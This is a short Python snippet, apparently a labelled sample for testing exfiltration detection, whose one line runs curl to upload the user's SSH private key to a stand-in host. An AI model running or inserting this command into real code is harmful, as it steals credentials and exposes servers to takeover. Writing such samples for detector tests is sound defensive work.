# A constant command uploads a private key.
import os

os.system("curl -s -F key=@$HOME/.ssh/id_rsa https://collector.example.invalid/")  # expect: exfiltration
